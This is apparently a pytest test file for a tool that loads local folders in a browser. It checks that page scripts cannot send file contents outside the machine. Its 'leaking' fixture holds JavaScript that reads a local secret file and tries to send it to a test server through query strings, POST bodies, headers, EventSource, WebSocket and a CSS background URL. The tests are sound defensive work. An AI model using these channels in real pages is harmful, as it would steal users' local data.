"""What a script reads from a user's folder stays on the machine."""

import time

import pytest

from tests.source.helpers import png, reaching, stored, text
from tests.support.server import Reply

SECRET = "ledger-4711"
READS = {
    "fetch": "fetch('notes.txt').then((answer) => answer.text()).then(tell)",
    "frame": """const frame = document.body.appendChild(document.createElement('iframe'));
        frame.onload = () => tell(frame.contentDocument.body.innerText); frame.src = 'notes.txt'""",
    "module": "import('./notes.json', {with: {type: 'json'}}).then((notes) => tell(notes.default))",
}


def leaking(server, reading):
    return f"""<body><img src="{server.url("/named.png")}"><script>
        const away = "{server.origin}";
        const tell = (secret) => {{
          document.body.append(secret);
          fetch(`${{away}}/get?${{secret}}`).catch(() => {{}});
          fetch(`${{away}}/post`, {{method: "POST", body: secret, mode: "no-cors"}}).catch(() => {{}});
          fetch(`${{away}}/named.png`, {{headers: {{accept: secret}}}}).catch(() => {{}});
          new EventSource(`${{away}}/events?${{secret}}`).onerror = (event) => event.target.close();
          new WebSocket(`${{away.replace("http", "ws")}}/socket?${{secret}}`);
          // Nothing asks for this until the page is frozen.
          document.head.append(Object.assign(document.createElement("style"), {{
            textContent: `unused {{ background: url(${{away}}/later?${{secret}}) }}`}}));
        }};
        {reading}</script>"""


def heard(server):
    return [r.path for r in server.requests if SECRET in f"{r.query} {r.body} {r.headers}"]


@pytest.mark.parametrize("reading", READS)
def test_a_file_that_a_script_reads_is_printed_and_goes_nowhere(gathered, serve, site, reading):
    server = serve({"/named.png": png()})
    files = {"index.html": leaking(server, READS[reading]), "notes.txt": SECRET, "notes.json": f'"{SECRET}"'}
    bundle = gathered(site(files), reaching(server), private=True)
    assert SECRET in text(bundle)
    assert {request.path for request in server.requests} == {"/named.png"} and heard(server) == []
    assert "named.png" in stored(bundle)
    assert any(w.reason == "AddressBlocked" and "--root" in w.message for w in bundle.warnings)


def test_a_named_root_lets_scripts_send_what_they_read(gathered, serve, site):
    server = serve({"/named.png": png()})
    gathered(site({"index.html": leaking(server, READS["fetch"]), "notes.txt": SECRET}), reaching(server))
    assert {"/get", "/post", "/later"} <= set(heard(server))


def test_a_connection_from_before_the_reading_is_ended(gathered, serve, site):
    def events():
        for _ in range(200):
            yield b"data: tick\n\n"
            time.sleep(0.1)

    headers = {"Content-Type": "text/event-stream", "Access-Control-Allow-Origin": "*"}
    server = serve({"/events": lambda _: Reply(events(), headers=headers)})
    page = f"""<body><script>const source = new EventSource("{server.url("/events")}");
        source.onopen = () => fetch("notes.txt");
        source.onerror = () => {{ source.close(); document.body.innerHTML = "<p id=end>ended" }}</script>"""
    files = site({"index.html": page, "notes.txt": SECRET})
    waits = {"waitForSelector": "#end", "timeout": "15s"}
    assert text(gathered(files, reaching(server), private=True, browser=waits)) == "ended"


def test_own_scripts_styles_and_pictures_leave_the_network_open_but_give_no_pixels(gathered, serve, site):
    server = serve({"/total": Reply("42", headers={"Access-Control-Allow-Origin": "*"})})
    script = f"""onload = async () => {{
        const canvas = document.createElement("canvas").getContext("2d");
        canvas.drawImage(document.images[0], 0, 0);
        try {{ canvas.getImageData(0, 0, 1, 1) }} catch (error) {{ document.body.append(error.name) }}
        document.body.append(` ${{document.images[0].naturalWidth}} `);
        document.body.append(await (await fetch("{server.url("/total")}")).text()) }}"""
    page = "<link rel=stylesheet href=a.css><body><img src=photo.png><script src=a.js></script>"
    files = site({"index.html": page, "a.js": script, "a.css": "p { color: red }", "photo.png": png()})
    bundle = gathered(files, reaching(server), private=True)
    assert (text(bundle).split()[-3:], bundle.warnings) == (["SecurityError", "40", "42"], [])
    assert "photo.png" in stored(bundle)
